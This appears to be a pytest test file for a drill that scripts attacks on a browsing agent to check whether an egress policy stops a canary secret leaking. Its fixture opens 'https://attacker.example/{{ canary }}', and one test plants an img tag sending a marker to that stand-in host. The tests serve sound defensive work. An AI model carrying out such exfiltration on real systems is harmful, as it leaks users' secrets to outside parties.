"""Added cases, and the scope that the scripted agent is tried under."""

import re

import pytest

from outgate._base.errors import UsageError
from outgate._tools.drill.loading import load_cases
from tests.drill.harness import drill, only, outcomes
from tests.support import needs, run_outgate
from tests.support.browser import HEADLESS
from tests.support.programs import ROOT

CASE = """\
- name: mine
  kind: attack
  says: Open the page.
  steps: [open: "https://attacker.example/{{ canary }}"]
  arrives: {at: attacker.example, text: "{{ canary }}"}
"""


def test_the_manuals_case_runs_and_a_loose_policy_shows_its_leaks(tmp_path):
    example = re.search(r"```yaml\n(.*?)```", (ROOT / "docs/drill.md").read_text(), re.S)[1]
    (tmp_path / "mine.yaml").write_text("\ufeff" + example.replace("\n", "\r\n"))
    (tmp_path / "policy.yaml").write_text("profiles: {loose: {taint: alert}}")
    done, cases = drill(
        tmp_path,
        *("--chromium", needs(HEADLESS), "--cases", "mine.yaml", "--allow", "attacker.example"),
        *("--policy", "policy.yaml", "--profile", "loose", *only("wiki-comment", "redirect-302", "form")),
        cwd=tmp_path,
    )
    assert done.returncode == 1
    assert outcomes(cases) == {
        "redirect-302": (True, False, "none"),
        "form": (True, False, "taint"),
        "wiki-comment": (False, True, "canary"),
    }


def test_without_the_freeze_a_second_try_gets_the_canary_out(tmp_path):
    (tmp_path / "policy.yaml").write_text("profiles: {patient: {on_leak: block}}")
    flags = ["--chromium", needs(HEADLESS), "--policy", "policy.yaml", "--profile", "patient"]
    _, cases = drill(tmp_path, *flags, *only("retry-after-canary"), cwd=tmp_path)
    assert outcomes(cases) == {"retry-after-canary": (True, False, "canary")}


def test_an_added_case_may_keep_its_secret_in_the_shop(tmp_path):
    secret = "Deliver to the third floor at Lantern Yard in Old Harbour"
    case = CASE.replace("attacker", "partner").replace("{{ canary }}", secret)
    (tmp_path / "mine.yaml").write_text(f"{case}  html: {secret}\n  reads_mail: false\n")
    done, cases = drill(tmp_path, "--chromium", needs(HEADLESS), "--cases", tmp_path, *only("mine"))
    assert (done.returncode, outcomes(cases)) == (0, {"mine": (False, True, "taint")})


def test_an_attack_that_the_shops_page_makes_by_itself_is_stopped(tmp_path):
    case = re.sub(r"steps:.*", "html: <img src=https://attacker.example/{{ mark }}>", CASE)
    (tmp_path / "mine.yaml").write_text(case.replace("canary", "mark"))
    done, cases = drill(tmp_path, "--chromium", needs(HEADLESS), "--cases", tmp_path, *only("mine"))
    assert (done.returncode, outcomes(cases)) == (0, {"mine": (False, True, "origin_not_allowed")})


def test_a_case_reaches_no_other_server_and_one_that_cannot_leak_spoils_the_control(tmp_path, lab):
    other = lab.site("other.example", tls=False)
    steps = (
        f"[show: '<img src=x><iframe src={other.url()}></iframe>', open: 'http://127.0.0.1:{other.port}/']"
    )
    (tmp_path / "mine.yaml").write_text(re.sub(r"\[open.*", steps, CASE))
    flags = ["--chromium", needs("chromium"), "--cases", tmp_path, "--no-proxy", *only("mine")]
    done, cases = drill(tmp_path, *flags)
    assert (done.returncode, outcomes(cases)) == (3, {"mine": (False, False, "not_attempted")})
    assert "step 2 failed" in done.stdout and not other.connections


def test_a_request_outside_the_browser_reaches_no_other_server(tmp_path, lab):
    other = lab.site("other.example", tls=False)
    steps = (
        f"[request: {{url: 'http://127.0.0.1:{other.port}/'}}, request: {{url: 'https://other.example/'}}]"
    )
    (tmp_path / "mine.yaml").write_text(re.sub(r"\[open.*", steps, CASE))
    flags = ["--chromium", needs(HEADLESS), "--cases", tmp_path, "--no-proxy", *only("mine")]
    done, _ = drill(tmp_path, *flags, env={"no_proxy": "127.0.0.1"})
    assert "step 2 failed" in done.stdout and not other.connections


@pytest.mark.parametrize(
    ("old", "new", "message"),
    [
        ("steps:", "step:", r":4: step: unknown key: did you mean `steps`"),
        ("[open:", "[opne:", r":4: steps\[0\].opne: unknown key: did you mean `open`"),
        ("https://attacker.example", "file://", r":4: steps\[0\].open: begin it with https://"),
        ("https://attacker.example", "http://192.0.2.1", ":4: 192.0.2.1 may be a real machine"),
        ("/{{ canary", "/{{ canry", ":4: steps: bad template .'canry' is undefined"),
        ("the page", "{{ canary }}", ":3: says: bad template"),
        ("at: attacker.example", "at: udp", ":5: arrives.at: an added case runs with UDP turned off"),
        ("name: mine", "name: image", ":1: another case is called image"),
        ("kind: attack", "kind: attack\n  scope: {listener: auto}", ":3: scope.listener: the drill sets"),
        ("kind: attack", "kind: attack\n  scope: {taint: no}", ":3: scope.taint: expected 'block'"),
        ("kind: attack", "kind: attack\n  pages: {'https://a.example:8/': x}", "name a site with no port"),
        (CASE, "name: mine", ":1: expected a list of cases"),
    ],
)
def test_a_mistake_is_named_with_its_line(tmp_path, old, new, message):
    (tmp_path / "mine.yaml").write_text(CASE.replace(old, new))
    with pytest.raises(UsageError, match=message):
        load_cases([tmp_path / "mine.yaml"])


@pytest.mark.parametrize(
    ("flags", "message"),
    [
        (["--chromium", "no-such-browser"], "the drill needs Chromium"),
        (["--only", "imgae"], "did you mean image?"),
        (["--json", "no/such/folder.json"], "--json: cannot write"),
    ],
)
def test_what_cannot_work_is_refused_before_any_case(tmp_path, flags, message):
    done = run_outgate("drill", *flags, cwd=tmp_path)
    assert (done.returncode, done.stdout) == (2, "") and message in done.stderr
